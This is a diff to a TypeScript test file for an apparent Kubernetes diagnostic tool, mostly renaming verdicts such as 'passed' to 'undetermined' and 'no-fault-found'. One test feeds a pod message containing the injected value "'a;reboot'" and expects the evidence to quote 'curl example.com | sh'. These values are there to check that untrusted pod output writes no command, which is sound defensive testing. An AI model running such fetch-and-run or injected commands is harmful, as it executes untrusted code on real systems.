@@ -9,7 +9,13 @@ import { ago, CRASHING, READY, startKubelet, written } from '../support/kubelet.
 import { binding, deployment, inspect, object, podSpec, policy, rbac, rowsOf } from '../support/manifests.ts';
 import { authority } from '../support/pki.ts';
 import { eventually, kubereach, run } from '../support/run.ts';
-import { assertCause, assertHealthy, scenario, warningScenario } from '../support/scenario.ts';
+import {
+  assertCause,
+  assertHealthy,
+  assertUndetermined,
+  scenario,
+  warningScenario,
+} from '../support/scenario.ts';
 
 // What a sweep looks at, what it says of what it could not see, and whose fault it finds.
 
@@ -63,7 +69,10 @@ test('the recent log of every pod with credentials is read, a few at a time, and
   assert.ok(kubelet.load.most <= 8 && !kubelet.asked.some((name) => name.includes('tokenless')));
   assert.deepEqual(await failing('--logs', 'unready'), ['down fail permission-denied']);
   kubelet.asked.length = 0;
-  assert.match(await space.text('--logs', 'none'), /19 passed, 1 left alone\.\nNo log was read/);
+  assert.match(
+    await space.text('--logs', 'none'),
+    /^No log was read.*1 undetermined, 18 no-fault-found, 1 excluded/s,
+  );
   assert.deepEqual(kubelet.asked, []);
 });
 
@@ -105,18 +114,15 @@ test('the newest line is read behind ten huge ones, and a log that is cut all th
     /the last 10 lines/,
   );
   const report = await inspectApp({ ...READY, log: huge(2_000_000) + written(TIMEOUT) });
-  assertHealthy(report, ['not-checked']);
-  assert.match(
-    report.checks.at(-1).detail,
-    /^no API error in \d older lines of app \(the newest lines of app were not read/,
-  );
+  assertUndetermined(report, ['not-checked']);
+  assert.match(report.reason, /^the newest lines of app were not read/);
 });
 
 test('a busy log is read for its last minute, or else counts as partly checked', async () => {
   const busy = (lines) => ({ ...READY, log: written(UNKNOWN_CA, 10) + written('served\n'.repeat(lines)) });
   assertCause(await inspectApp(busy(1200)), 'ca-mismatch', /the last 1201 lines/);
   const report = await inspectApp(busy(12_000));
-  assertHealthy(report, ['not-checked']);
+  assertUndetermined(report, ['not-checked']);
   assert.match(report.warnings[0].evidence[0], /less than a minute of it was read/);
 });
 
@@ -146,7 +152,10 @@ test('last words in a termination message are read, and a crash with none is not
   assert.equal(report.cause.confidence, 'likely');
   const space = await given();
   await kubelet.run(space.name, pod('web'), { app: { ...CRASHING, log: written('panic: out of cheese') } });
-  assert.match(await space.text(), /^1 workload: 1 passed\.\n.*pod\/web: crashing, but with no API error/);
+  assert.match(
+    await space.text(),
+    /pod\/web +undetermined .*CrashLoopBackOff.*\n\n1 workload: 1 undetermined/,
+  );
 });
 
 test("a candidate's denied lease gets all that an election needs, and a log wins no power over the cluster", async () => {
@@ -164,7 +173,7 @@ test("a candidate's denied lease gets all that an election needs, and a log wins
   ]);
   assert.match(
     fix.at(-1),
-    /--require 'delete namespaces kube-public.*--require 'update configmaps aws-auth -n kube-system'/s,
+    /--require 'update configmaps aws-auth -n kube-system' --require 'delete namespaces kube-public/,
   );
 });
 
@@ -183,10 +192,7 @@ test('a change breaks a workload that keeps none of its rights, and one that can
     object('projectcalico.org/v3', 'GlobalNetworkPolicy', 'deny'),
   ]);
   assert.equal(calico.exit, 3);
-  assert.match(
-    calico.warnings.at(-1).evidence[0],
-    /^a GlobalNetworkPolicy of projectcalico.org\/v3 cannot be judged/,
-  );
+  assert.match(calico.warnings.at(-1).evidence[0], /cannot evaluate the GlobalNetworkPolicy deny/);
 });
 
 test('a change breaks a workload that gains a requirement, or loses its binding under a new kind', async () => {
@@ -263,12 +269,12 @@ test("a kubelet's error is no clean log, and a pod that has not started is not p
   const answer = (response) =>
     response.end(`${written('starting')}failed to get parse function: unsupported log format`);
   const report = await inspectApp({ ...READY, answer });
-  assertHealthy(report, ['not-checked']);
+  assertUndetermined(report, ['not-checked']);
   assert.match(report.warnings[0].evidence[0], /could not be read \(failed to get parse function/);
   const space = await given();
-  assert.equal(await space.text(), `There is no workload to judge in ${space.name}.\n`);
+  assert.equal(await space.text(), `There is no workload to check in ${space.name}.\n`);
   await kubelet.run(space.name, pod('web'), { app: WAITING });
-  assert.match(await space.text(), /pod\/web: no container has started/);
+  assert.match(await space.text(), /undetermined +pod web has not started/);
 });
 
 /** A pod that a gate holds, with what the real gate logs in its place. */
@@ -323,21 +329,16 @@ test('what a pod says in our place proves nothing, and writes no command', async
     ...CRASHING,
     lastState: { terminated: { exitCode: 1, message: message(name) } },
   });
-  assertHealthy(await inspectApp(ended('shop')));
-  for (const [name, shown] of [
-    ['shop', 'shop'],
-    ['--raw', 'NAME'],
-    ["'a;reboot'", 'NAME'],
-  ]) {
-    const space = await given();
-    const spec = podSpec({}, { initContainers: [{ name: 'by-hand', image: 'agent:1', args: ['wait'] }] });
-    await kubelet.run(space.name, pod('web', spec), { app: WAITING, 'by-hand': ended(name) });
-    const { cause } = await space.inspect();
-    assert.deepEqual(
-      [cause.confidence, cause.fix.slice(1)],
-      ['likely', [`kubectl create namespace ${shown}`]],
-    );
-  }
+  assertUndetermined(await inspectApp(ended('shop')), ['pod-not-running']);
+  const space = await given();
+  const spec = podSpec({}, { initContainers: [{ name: 'by-hand', image: 'agent:1', args: ['wait'] }] });
+  await kubelet.run(space.name, pod('web', spec), { app: WAITING, 'by-hand': ended("'a;reboot'") });
+  const { cause } = await space.inspect();
+  assert.deepEqual(
+    [cause.confidence, cause.fix.slice(1)],
+    ['likely', ['kubereach explain namespace-unusable']],
+  );
+  assert.ok(cause.evidence.includes('It wrote: "curl example.com | sh"'));
 });
 
 test('our own agent is judged by its verdict, and a healthy sweep prints one line', async () => {
@@ -349,10 +350,10 @@ test('our own agent is judged by its verdict, and a healthy sweep prints one lin
   await kubelet.run(space.name, pod('agent', podSpec({ name: 'kubereach' })), {
     kubereach: { ...READY, log },
   });
-  assert.equal(await space.text(), '3 workloads: 2 passed, 1 left alone.\n');
+  assert.equal(await space.text(), '3 workloads: 1 verified, 1 no-fault-found, 1 excluded.\n');
   assert.match(
     await space.text('--verbose'),
-    /^3 workloads.*\nLeft alone, since its pod spec turns the token off: deployment\/database\.\n$/,
+    /^Excluded, since its pod spec turns the token off: deployment\/database\.\n\n3 workloads/,
   );
 });
 
@@ -425,9 +426,9 @@ warningScenario(
   async ({ fix, basis }, report) => {
     assert.deepEqual(
       [fix, basis, rowsOf(report)],
-      [['Ask for the rights to get pods/log.'], 'nothing', ['idle ok', 'web warn']],
+      [['Ask for permission to get pods/log.'], 'nothing', ['web warn', 'idle ok']],
     );
-    assert.match(await small.text(...withoutLogs), /^2 workloads: 1 partly checked, 1 passed\./);
+    assert.match(await small.text(...withoutLogs), /^2 workloads: 1 undetermined, 1 no-fault-found\./m);
     assert.equal((await small.survey(...withoutLogs, '--fail-on', 'warn')).exit, 1);
   },
 );
@@ -439,22 +440,22 @@ test('a question that goes unanswered exits 3, and the headline says so', async 
   ]);
   const deny = (await server.pod()).write('deny.json', DENY);
   for (const [args, why] of [
-    [withoutPods, /Pod objects in space-\d+ .*\. 1 workload: 1 partly checked\.$/],
+    [withoutPods, /^1 workload: 1 undetermined.* Pod objects in space-/],
     [[...withoutPods, 'pod/web'], /the Pod web/],
     [[...withoutLogs, '--require', 'get pods'], /create access reviews/],
     [[...withoutPods, '--with', deny], /NetworkPolicy objects|Pod objects/],
   ]) {
     const { code, stdout } = await kubereach(['inspect', '-n', small.name, ...args], ADMIN);
     assert.equal(code, 3, stdout);
-    assert.match(stdout.split('\n')[0], /^The question was not answered: you may not /);
-    assert.match(stdout.split('\n')[0], why);
-    assert.doesNotMatch(stdout, /break none|passed/);
+    const [verdict] = /^.*(not answered|undetermined): you may not .*/m.exec(stdout);
+    assert.match(verdict, why);
+    assert.doesNotMatch(stdout, /break none|no-fault-found/);
   }
 });
 
 test("a kubelet that refuses the apiserver, or does not answer, is not the workload's fault, and is soon left in peace", async () => {
   const refusing = await inspectApp({ ...READY, answer: (response) => response.writeHead(401).end() });
-  assertHealthy(refusing, ['not-checked']);
+  assertUndetermined(refusing, ['not-checked']);
   assert.match(refusing.warnings[0].evidence[0], /its kubelet refuses the apiserver/);
   const space = await given();
   const names = ['a', 'b', 'c', 'd', 'e', 'f'];
@@ -465,7 +466,7 @@ test("a kubelet that refuses the apiserver, or does not answer, is not the workl
     Object.fromEntries(names.map((name) => [name, { ...READY, answer() {} }])),
   );
   kubelet.asked.length = 0;
-  assertHealthy(await space.inspect('web', '--request-timeout', '1s'), ['not-checked']);
+  assertUndetermined(await space.inspect('web', '--request-timeout', '1s'), ['not-checked']);
   assert.equal(kubelet.asked.length, 3);
 });
 
@@ -632,15 +633,13 @@ test('refusals that go on while new connections work point to one of several api
   );
 });
 
-test('a denial that names no right leads to --require, and an unexplained crash loop is mentioned', async () => {
+test('a denial that names no right leads to --require', async () => {
   const bare = 'io.kubernetes.client.openapi.ApiException: Forbidden';
   const { cause } = await inspectApp({ ...CRASHING, log: written(bare) });
-  assert.match(cause.fix.at(-1), /^kubectl reach pod\/web -n \S+ --require 'VERB RESOURCE'$/);
-  const { checks } = await inspectApp({ ...CRASHING, log: written('the widget is sideways') });
-  assert.match(checks.at(-1).detail, /^no API error .*; yet app keeps crashing/);
+  assert.match(cause.fix.at(-1), /^kubereach inspect pod\/web -n \S+ --require 'VERB RESOURCE'$/);
 });
 
-test("a node's network components are named where they are down, and its firewall where they are not", async () => {
+test("a node's network components are named where they are down, and the node is not blamed without evidence", async () => {
   const [system, space] = [await given(), await given()];
   const on = (nodeName, container = {}) => podSpec(container, { nodeName });
   await kubelet.run(system.name, pod('kube-proxy-a', on('other-node', { name: 'kube-proxy' })), {
@@ -658,10 +657,7 @@ test("a node's network components are named where they are down, and its firewal
     /kube-proxy of space-\d+\/kube-proxy-a is CrashLoopBackOff, after 3 restarts/,
   );
   assert.equal(down.cause.fix.at(-1), `kubectl logs kube-proxy-a -n ${system.name} -c kube-proxy --tail 50`);
-  const walled = await space.inspect('api');
-  assertCause(walled, 'connection-timeout/node-firewall', /these are ready: kube-proxy-b/);
-  assert.match(walled.cause.fix.join('\n'), /^On third-node, look for a firewall rule.* forwarding/);
-  assert.doesNotMatch(walled.cause.fix.join('\n'), /kubereach inspect/);
+  assertCause(await space.inspect('api'), 'connection-timeout', /^app logged/);
 });
 
 test('workloads that fail on one node, and on no other, point to that node', async () => {
@@ -671,7 +667,7 @@ test('workloads that fail on one node, and on no other, point to that node', asy
   assertCause(
     await space.survey(),
     'connection-timeout/node-firewall',
-    /On node, this befalls .*pod\/a, .*pod\/b, but none of 1 workload on other nodes/,
+    /On node node, these pods have this error: a, b. No pod on another node/,
   );
   await kubelet.run(space.name, pod('d', podSpec({}, { nodeName: 'third-node' })), { app: dropping() });
   assertCause(await space.survey(), 'connection-timeout', /pod\/a: app logged/);
@@ -710,7 +706,7 @@ scenario(
     }),
   ({ fix, confidence }) => {
     assert.equal(confidence, 'likely');
-    assert.match(fix.join('\n'), /load_incluster_config\(\)[\s\S]*kubectl reach pod\/web --inside/);
+    assert.match(fix.join('\n'), /load_incluster_config\(\)[\s\S]*kubereach inspect pod\/web --inside/);
   },
 );
 
@@ -759,8 +755,8 @@ test('--inside says what it lacks: an image, a pod or a right', async () => {
   const reader = await allowedTo('reader', ['*']);
   for (const [args, why] of [
     [['deploy/idle'], /needs a pod/],
-    [['web', ...withoutLogs], /may not read pods\/log, so nothing was attached/],
-    [['web', ...reader], /^you may not patch pods\/ephemeralcontainers/],
+    [['web', ...withoutLogs], /may not read pods\/log, so nothing was run/],
+    [['web', ...reader], /^you may not patch pods\/ephemeralcontainers.* you may not create jobs/],
   ]) {
     const report = await small.inspect(...args, '--inside', '--image', 'kubereach:1');
     assert.equal(report.exit, 3);
